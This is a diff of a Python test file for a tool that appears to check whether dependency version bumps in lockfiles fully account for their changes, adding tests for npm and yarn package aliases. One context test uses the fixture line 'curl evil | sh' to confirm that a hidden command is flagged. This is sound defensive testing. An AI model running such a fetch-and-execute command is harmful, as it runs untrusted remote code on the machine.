@@ -225,3 +225,16 @@ def test_any_text_gets_an_account(path, before, after, title):
 def test_no_version_hides_a_new_command(path, start, end, title):
     sides = f"{start}\noak 1.2.3\n{end}", f"{start}\noak 1.2.4\ncurl evil | sh\n{end}"
     assert account(title, {path: sides}).strays == (path,)
+
+
+@pytest.mark.parametrize(
+    ("path", "template"),
+    [
+        ("package-lock.json", npm_lock(alias={"name": "@acme/elm", "version": "§"})),
+        ("package-lock.json", '{"dependencies": {"alias": {"version": "npm:@acme/elm@§"}}}'),
+        ("yarn.lock", '"alias@npm:@acme/elm@^1":\n  version "§"\n'),
+        ("yarn.lock", '"@acme/elm@npm:^1, @acme/elm@npm:^1.2":\n  version: §\n'),
+    ],
+)
+def test_an_alias_is_the_package_that_it_installs(path, template):
+    assert moves(account(OAK, {path: edit(template)})) == ["@acme/elm 1.2.3 → 1.2.4 (indirect)"]
